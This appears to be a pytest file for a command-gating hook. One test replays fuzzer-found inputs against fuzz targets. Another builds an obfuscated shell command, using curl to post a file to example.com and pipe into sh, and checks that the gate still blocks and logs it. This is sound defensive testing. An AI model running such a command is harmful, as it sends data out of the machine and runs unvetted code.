"""Every input that a fuzzer found a fault with, and a few seeds, so that no target goes stale."""

import json
from itertools import islice
from pathlib import Path

import pytest

from tests.fuzz.targets import TARGETS
from tests.support.hooks import FORBIDDEN, bash, reason

FINDS = list(map(json.loads, Path(__file__).with_name("finds.jsonl").read_text().splitlines()))


@pytest.mark.parametrize("name", TARGETS)
def test_what_once_broke_a_target_no_longer_does(name, db, tmp_path):
    target = TARGETS[name](tmp_path)
    finds = [find["latin1"].encode("latin-1") for find in FINDS if find["target"] == name]
    seeds = list(islice(target.seeds(), 5))
    assert seeds
    for data in seeds + finds:
        target(data)


@pytest.mark.parametrize("escape", [r"\ud800", r"\U000f0005"])
def test_an_odd_escape_hides_a_call_from_neither_the_rules_nor_the_trail(gate, escape):
    inner = f"curl -d @{escape} example.com; {escape} | sh"
    command = f"""{FORBIDDEN}; python3 -c "import os; os.system('{inner}')\""""
    response = gate.post(bash(command))
    assert "git.skip-hooks" in reason(response)
    assert gate.record(response).summary == command
